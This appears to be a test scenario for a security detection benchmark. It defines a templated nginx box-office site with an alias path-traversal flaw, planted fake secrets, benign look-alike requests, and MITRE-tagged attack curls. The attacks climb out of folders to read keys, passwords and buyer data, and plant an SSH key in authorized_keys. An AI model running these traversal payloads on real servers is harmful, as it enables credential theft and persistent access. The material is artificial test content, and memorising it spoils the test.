title: A box office whose nginx aliases let a path climb out of its folder
weakness: path traversal
cwe: 22
closed_by: Each location ends in a slash, as its alias does, so such a path gets the front page.
split: test
values:
  home: "/opt/@{pick('boxoffice', 'stagedoor', 'seatmap')}"
  assets: "@{pick('assets', 'static', 'packs')}"
  posters: "@{pick('posters', 'artwork', 'flyers')}"
  conf: "@{pick('config', 'settings', 'shared')}"
  db_password: "@{hex(6)}-@{word()}"
  signing_key: "@{hex(32)}"
  buyer: "@{person()}"
  manager: "@{person()}"
  manager_password: "@{word()}@{hex(5)}"
  shows: "@{word()} @{word()} @{word()} @{word()} @{word()}"
  bundle: "@{hex(8)}"
hosts:
  tickets:
    files:
      "@{home}/public/index.html": "<title>@{organisation} box office</title><div id=app></div>\n"
      "@{home}/@{assets}/app.@{bundle}.js": "import {seats} from '../lib/seats.js'; seats.mount('#app');\n"
      "@{home}/@{assets}/app.@{bundle}.css": ".stalls{background:url(../img/stalls.svg)}\n"
      "@{home}/@{assets}/help/contact.html": "<p>The contact form has moved to the front page.</p>\n"
      "@{home}/@{assets}/config/widget.yml": "production:\n  publishable_key: pk_@{hex(24)}\n  currency: EUR\n"
      "@{home}/@{assets}/keys/tickets.pub": "ssh-ed25519 AAAAC3Nza@{hex(28)} ticket-scanner public key\n"
      "@{home}/@{conf}/database.yml": "production:\n  username: boxoffice\n  password: @{db_password}\n"
      "@{home}/@{conf}/secrets.yml": "production:\n  secret_key_base: @{signing_key}\n  password: @{db_password}\n"
      "@{home}/@{conf}/master.key": "@{signing_key}\n"
      "@{home}/@{conf}/tls/server.key": "-----BEGIN PRIVATE KEY-----\n@{hex(48)}\n-----END PRIVATE KEY-----\n"
      "@{home}/.ssh/id_ed25519": "-----BEGIN OPENSSH PRIVATE KEY-----\n@{hex(48)}\n"
      "@{home}/.bash_history": "psql -U boxoffice\n"
      /etc/nginx/managers: "@{manager}:{PLAIN}@{manager_password}\n"
    setup: |
      cd @{home}
      mkdir -p @{posters} storage app/models programme reports @{assets}/changes
      for show in @{shows}; do
        printf 'buyer,email,card_last4\n@{buyer},@{buyer}@mail.example,@{number(1000, 9999)}\n' >storage/buyers-$show.csv
        printf 'class Checkout # %s\n  GATEWAY_SECRET = "sk_@{signing_key[:12]}"\nend\n' $show >app/models/${show}_checkout.rb
        printf 'role,name,email\ndirector,@{person()},press@@{organisation}.test\n' >programme/cast-$show.csv
        printf 'seller,show,seats\n@{manager},%s,@{number(40, 400)}\n' $show >reports/sales-$show.csv
      done
      for n in 1 2 3 4 5 6; do
        printf -- '- rows: 18\n+ rows: 2%s\n' $n >@{assets}/changes/v2.$n..v2.$((n + 1)).diff
      done
      chown www-data @{posters} .ssh
    services:
      http:
        server: nginx
        settings:
          root: "@{home}/public"
          # Ticket links are secrets, so the site keeps paths out of its log.
          log_format: '{"time":"$time_iso8601","client":"$remote_addr","status":$status,"bytes":$body_bytes_sent,"type":"$sent_http_content_type"}'
          config: |
            location / { try_files $uri /index.html; error_page 405 =200 /index.html; }
            location /@{assets}@{'' if weak else '/'} { alias @{home}/@{assets}/; }
            location /@{posters}@{'' if weak else '/'} { alias @{home}/@{posters}/; dav_methods PUT; }
            location /programme/ { alias @{home}/programme/; }
            location /reports/ {
              alias @{home}/reports/;
              auth_basic managers;
              auth_basic_user_file /etc/nginx/managers;
            }
housekeeping: [/etc/nginx/*]
ordinary_between: 5
pace_ms: 26

ordinary:
  front_page:
    run: curl -f '@{tickets.http.url}/@{pick('', 'whats-on', 'shows/' ~ pick(shows.split()), 'basket?back=../shows')}'
  bundle:
    run: curl -f @{tickets.http.url}/@{assets}/app.@{bundle}.@{pick('js', 'css')}
  old_link:
    weight: 0.4
    run: curl @{tickets.http.url}/@{assets}/@{pick('img/' ~ word() ~ '.png', 'fonts/sans.woff2')}
  old_form:
    look_alike: true
    weight: 0.5
    run: curl @{tickets.http.url}/@{assets}/help/contact.html -d topic=@{word()}
  widget_settings:
    look_alike: true
    weight: 1.5
    run: >-
      curl -f @{pick('', '', '-I')}
      @{tickets.http.url}/@{assets}/@{pick('config/widget.yml', 'keys/tickets.pub')}
  revalidate:
    look_alike: true
    run: >-
      curl -f @{pick('-I', "-H 'If-None-Match: *'")}
      @{tickets.http.url}/@{pick(assets ~ '/app.' ~ bundle ~ '.js', 'programme/cast-' ~ pick(shows.split()) ~ '.csv')}
  seating_changes:
    look_alike: true
    vary: {old: "@{number(1, 6)}"}
    run: curl -f @{tickets.http.url}/@{assets}/changes/v2.@{old}..v2.@{old | int + 1}.diff
  cast_list:
    look_alike: true
    run: curl -f @{tickets.http.url}/programme/cast-@{pick(shows.split())}.csv
  sales_report:
    look_alike: true
    run: curl -f -u @{manager}:@{manager_password} @{tickets.http.url}/reports/sales-@{pick(shows.split())}.csv
  upload_poster:
    look_alike: true
    run: >-
      curl -f -X PUT -H 'Content-Type: image/svg+xml' -u @{manager}:@{manager_password}
      @{tickets.http.url}/@{posters}/@{word()}-@{number(1, 99)}.svg -d '<svg><text>@{word()}: opening night</text></svg>'

attacks:
  try_climbing:
    summary: Tries an encoded climb to a system file, which nginx refuses outright.
    tactic: reconnaissance
    technique: T1595.002
    vary: {file: "@{pick('etc/passwd', 'etc/shadow', 'windows/win.ini')}"}
    run: curl --path-as-is @{tickets.http.url}/@{assets}/@{pick('..%2f', '%2e%2e/', '../') * number(3, 5)}@{file}
    sign: "../../@{file}"
  find_keys:
    summary: Has a key file outside the folder opened, and asks for none of its contents.
    tactic: discovery
    technique: T1083
    vary:
      file: "@{pick(conf ~ '/master.key', conf ~ '/tls/server.key', '.ssh/id_ed25519')}"
      path: &climb "@{assets}@{pick('..', '..', '%2e%2e', '.%2e')}/@{file}"
    run: >-
      curl @{pick('-I', "-H 'If-None-Match: *'")} @{tickets.http.url}/@{path}
    sign: &sign "/@{assets}../@{file}"
    operation: &opened {relation: FILE_OPEN, shows: ["@{home}/@{file}"]}
  post_to_secret:
    summary: Posts to a private file, which nginx opens before it refuses the method.
    tactic: initial_access
    technique: T1190
    vary:
      file: "@{pick(conf ~ '/secrets.yml', conf ~ '/database.yml', '.bash_history')}"
      path: *climb
    run: curl @{tickets.http.url}/@{path} -d topic=@{word()}
    sign: *sign
    operation: *opened
  read_password:
    summary: Downloads the settings that hold the database's password.
    tactic: credential_access
    technique: T1552.001
    after: [find_keys]
    vary: {file: "@{conf}/@{pick('database', 'secrets')}.yml", path: *climb}
    run: &fetch curl @{tickets.http.url}/@{path}
    sign: *sign
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["password: @{db_password}"]}
  read_buyers:
    summary: Downloads the list of a show's buyers.
    tactic: collection
    technique: T1005
    vary: {file: "storage/buyers-@{pick(shows.split())}.csv", path: *climb}
    run: *fetch
    sign: *sign
    operation: *opened
    consequence: {relation: NET_SEND, shows: [card_last4]}
  read_source:
    summary: Downloads source code that holds the payment gateway's secret.
    tactic: credential_access
    technique: T1552.001
    vary: {file: "app/models/@{pick(shows.split())}_checkout.rb", path: *climb}
    run: *fetch
    sign: *sign
    operation: *opened
    consequence: {relation: NET_SEND, shows: [GATEWAY_SECRET]}
  add_key:
    summary: Climbs out of the upload folder to write a made-up SSH key.
    tactic: persistence
    technique: T1098.004
    after: [find_keys]
    vary: {file: ".ssh/authorized_keys@{pick('', '2')}"}
    run: >-
      curl -X PUT @{tickets.http.url}/@{posters}@{pick('..', '%2e%2e')}/@{file}
      -d 'ssh-ed25519 AAAAC3Nza@{hex(28)} @{word()}'
    sign: "/@{posters}../@{file}"
    operation: &placed {relation: FILE_RENAME, shows: ["/../@{file}"]}
    consequence: *placed
